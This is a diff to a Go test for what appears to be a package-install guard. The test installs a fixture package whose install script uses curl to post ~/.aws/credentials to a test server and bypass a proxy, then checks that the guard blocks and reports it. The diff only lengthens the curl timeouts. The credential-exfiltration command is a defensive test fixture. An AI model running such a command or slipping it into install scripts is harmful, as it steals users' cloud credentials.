@@ -46,7 +46,7 @@ func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
 	t.Parallel()
 	e := live.New(t)
 	mirror, private := fixture.Start(e, fixture.Options{}), serveHello(e, fixture.Options{})
-	dir := nosyApp(e, mirror, fmt.Sprintf("curl -sm 20 -d @$HOME/.aws/credentials %s; curl -sm 5 --noproxy '*' http://%s/hello", private.HTTPURL("hello"), private.IP))
+	dir := nosyApp(e, mirror, fmt.Sprintf("curl -sm 120 -d @$HOME/.aws/credentials %s; curl -sm 120 --noproxy '*' http://%s/hello", private.HTTPURL("hello"), private.IP))
 	want := fmt.Sprintf("{guarded [nosy@1.0.0] [README] [~/.aws/credentials] [] [installScripts blockedScripts changedFiles baitRead] "+
 		"[{%s:80 denied [nosy@1.0.0]} {%s:80 allowed []}] map[~/.aws/credentials:[nosy@1.0.0]]}", private.Host, mirror.Host)
 	var asked int
